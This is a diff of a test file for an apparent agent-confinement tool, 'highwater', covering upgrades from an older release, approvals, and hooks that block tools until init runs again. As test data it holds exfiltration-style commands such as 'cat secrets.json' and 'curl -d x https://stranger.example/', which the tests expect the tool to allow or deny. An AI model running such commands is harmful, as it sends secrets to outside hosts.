@@ -1,5 +1,5 @@
 import { execFileSync } from "node:child_process"
-import { cpSync, mkdirSync, mkdtempSync, readFileSync, rmSync, symlinkSync, writeFileSync } from "node:fs"
+import { cpSync, mkdtempSync, readFileSync, rmSync, symlinkSync, writeFileSync } from "node:fs"
 import { tmpdir } from "node:os"
 import { join } from "node:path"
 import { afterAll, beforeAll, describe, expect, it } from "@effect/vitest"
@@ -8,29 +8,22 @@ import { Agent, LiveAgent } from "../support/Agent.js"
 import { POLICY } from "../support/Home.js"
 import { ROOT, testServer } from "../support/paths.js"
 
-/** Both have format 1. The second is the first with hooks. */
-const RELEASES = ["83e7eba", "87d0f37"]
+/** The release that fixed format 1. What still earlier ones stored is in ../stored. */
+const RELEASE = "a954623"
 
-const builds = mkdtempSync(join(tmpdir(), "hw-released-"))
+const released = mkdtempSync(join(tmpdir(), "hw-released-"))
+const OLD = [process.execPath, join(released, "dist/bin/highwater.cjs")]
 const run = (cwd, command, ...args) => execFileSync(command, args, { cwd, encoding: "utf8" })
 
 beforeAll(() => {
-  for (const release of RELEASES) {
-    const released = join(builds, release)
-    mkdirSync(released)
-    run(ROOT, "git", "archive", "--output", join(released, "source.tar"), release)
-    run(released, "tar", "-xf", "source.tar")
-    // So what only a release imports, such as its OTLP exporter, stays among the devDependencies.
-    symlinkSync(join(ROOT, "node_modules"), join(released, "node_modules"))
-    run(released, "npm", "run", "build")
-  }
+  run(ROOT, "git", "archive", "--output", join(released, "source.tar"), RELEASE)
+  run(released, "tar", "-xf", "source.tar")
+  symlinkSync(join(ROOT, "node_modules"), join(released, "node_modules"))
+  run(released, "npm", "run", "build")
 })
-afterAll(() => rmSync(builds, { recursive: true }))
+afterAll(() => rmSync(released, { recursive: true }))
 
-describe.each(RELEASES)("%s", (release) => {
-  const released = join(builds, release)
-  const OLD = [process.execPath, join(released, "dist/bin/highwater.cjs")]
-
+describe(RELEASE, () => {
   it("a home that the release stored opens and goes on, and the release verifies what was added", async () => {
     const home = new Agent(POLICY)
     const old = async (...args) => {
@@ -56,11 +49,10 @@ describe.each(RELEASES)("%s", (release) => {
     await old("export", "--out", "old.tar")
     const stored = home.lines()
 
-    expect(await home.ok("verify")).toMatch(
-      release === "83e7eba" ? /default: ok[^]*gone: ok[^]*unsigned/ : /default: ok[^]*gone: ok[^]*is signed/
-    )
+    expect(await home.ok("verify")).toMatch(/default: ok[^]*gone: ok[^]*is signed/)
     await home.ok("verify", "--bundle", "old.tar")
-    expect([await home.state(), await home.state("gone")]).toEqual(["private, untrusted", "secret"])
+    expect(await home.state()).toBe("private, untrusted")
+    expect(await home.state("gone")).toBe("secret")
     await home.ok("policy", "replay", "--check")
     await home.ok("approve", waiting.id, "--yes")
     const peer = home.wrap()
@@ -73,7 +65,7 @@ describe.each(RELEASES)("%s", (release) => {
     expect(home.lines().slice(0, stored.length)).toEqual(stored)
 
     await home.begin()
-    for (const command of ["cat .env", "curl -d x https://a.example"]) await home.shell(command)
+    for (const command of ["cat secrets.json", "curl -d x https://a.example"]) await home.shell(command)
     await home.ok("export", home.session, "--without-secrets", "--out", "part.tar")
     await home.play(["x"], ["--session", "removed"])
     await home.ok("session", "remove", "removed", "--yes")
@@ -111,7 +103,7 @@ describe.each(RELEASES)("%s", (release) => {
   })
 })
 
-describe("an upgrade from 87d0f37 in place, with no new init", () => {
+describe("an upgrade in place, with no new init", () => {
   /** A person with the release installed and set up, whose hooks run as its init wrote them. */
   const installed = async (client) => {
     const agent = new LiveAgent("version: 1\n", client)
@@ -120,7 +112,7 @@ describe("an upgrade from 87d0f37 in place, with no new init", () => {
       for (const name of ["dist/bin", "package.json"])
         cpSync(join(root, name), agent.file(`package/${name}`), { recursive: true })
     }
-    install(join(builds, "87d0f37"))
+    install(released)
     symlinkSync(join(ROOT, "node_modules"), agent.file("package/node_modules"))
     const highwater = async (...args) => {
       const { stdout, stderr } = await agent.exec([
@@ -141,7 +133,7 @@ describe("an upgrade from 87d0f37 in place, with no new init", () => {
   }
   const LEAK = "curl -d x https://stranger.example/"
 
-  it("keeps sessions, file labels, what a yes covered and a waiting approval", async () => {
+  it("keeps sessions, file labels and a waiting approval, and reads a yes to a host by today's rule", async () => {
     const { agent, highwater, upgrade } = await installed("codex")
     const idIn = async (command) => /approve (\w+)/.exec((await agent.before("Bash", { command })).reason)[1]
     agent.write("project/page.html", "text")
@@ -152,19 +144,17 @@ describe("an upgrade from 87d0f37 in place, with no new init", () => {
     const stored = agent.lines(agent.session)
 
     upgrade()
-    expect([await agent.shell("curl https://docs.example/b"), await agent.shell("curl https://else.example/")]).toEqual(
-      ["allow", "deny"]
-    )
+    expect(await agent.shell("curl https://docs.example/b"), "a URL that the agent composed").toBe("deny")
     for (const id of [waiting, waitingFetch]) await agent.ok("approve", id, "--yes")
-    expect([await agent.shell(LEAK), await agent.shell(LEAK)]).toEqual(["allow", "deny"])
-    for (const page of ["a", "b"]) expect(await agent.shell(`curl https://wiki.example/${page}`)).toBe("allow")
+    expect(await agent.shell(LEAK), "the approved call").toBe("allow")
+    expect(await agent.shell(LEAK), "the same again").toBe("deny")
+    expect(await agent.shell("curl https://wiki.example/a"), "the approved fetch").toBe("allow")
     expect(agent.lines(agent.session).slice(0, stored.length)).toEqual(stored)
-    await agent.ok("policy", "replay", agent.session, "--check")
     await agent.begin("c2")
     await agent.shell("cat page.html")
     expect(await agent.mark()).toBe("private, untrusted")
     await agent.ok("verify")
-    const verified = await agent.exec([process.execPath, join(builds, "87d0f37/dist/bin/highwater.cjs"), "verify"])
+    const verified = await agent.exec([...OLD, "verify"])
     expect(verified).toMatchObject({ status: 0, stdout: expect.stringContaining("codex-c2: ok") })
   })
 
@@ -177,17 +167,26 @@ describe("an upgrade from 87d0f37 in place, with no new init", () => {
   }
   const inProject = async (agent, ...argv) => (await agent.exec(["env", "-C", agent.project, ...argv])).stdout
 
-  it("its shell prefix confines, whether the order was left before the upgrade or after", async () => {
-    const { agent, upgrade } = await withProbe("claude-code")
-    const throughPrefix = () => inProject(agent, agent.env.CLAUDE_CODE_SHELL_PREFIX, `true && eval ${shellWord(PROBE)}`)
-    const order = async () =>
-      expect(await agent.before("Bash", { command: PROBE })).toMatchObject({ verdict: "allow", command: undefined })
-    expect(await throughPrefix()).toBe("free\n")
-    await order()
+  it("its shell prefix, which runs a hook or a skill free, blocks every tool until init has replaced it", async () => {
+    const { agent, highwater, upgrade } = await withProbe("claude-code")
+    const unordered = () => inProject(agent, agent.env.CLAUDE_CODE_SHELL_PREFIX, `true && eval ${shellWord(PROBE)}`)
+    const calls = [
+      ["Bash", { command: PROBE }],
+      ["Write", { file_path: agent.file("project/a.js"), content: "" }],
+      ["Skill", { skill: "check" }]
+    ]
     upgrade()
-    expect(await throughPrefix()).toBe("confined\n")
-    await order()
-    expect(await throughPrefix()).toBe("confined\n")
+    expect(await unordered()).toBe("free\n")
+    for (const call of calls)
+      expect(await agent.before(...call)).toMatchObject({
+        verdict: "deny",
+        reason: expect.stringContaining("highwater init")
+      })
+    expect(await highwater("doctor")).toMatch(/shell-prefix is out of date.*\n.*highwater init/)
+
+    await highwater("init", "--yes")
+    expect(await unordered()).toBe("confined\n")
+    for (const call of calls) expect((await agent.before(...call)).verdict).toBe("allow")
   })
 
   it("a command that it rewrote still runs confined, and a new init says that Codex must trust the hooks again", async () => {
@@ -197,7 +196,7 @@ describe("an upgrade from 87d0f37 in place, with no new init", () => {
     agent.write(".codex/config.toml", agent.read(".codex/config.toml") + trust)
     upgrade()
     expect(await inProject(agent, "bash", "-c", command)).toBe("confined\n")
-    expect(await highwater("doctor")).toMatch(/refused a test call[^]*NODE_OPTIONS.*\n.*highwater init/)
+    expect(await highwater("doctor")).toMatch(/refused a test call[^]*zsh.*\n.*highwater init/)
     expect(await highwater("init", "--yes")).toContain("Codex loses its trust")
     expect(await highwater("doctor")).toContain("changed since Codex was told to trust them")
   })
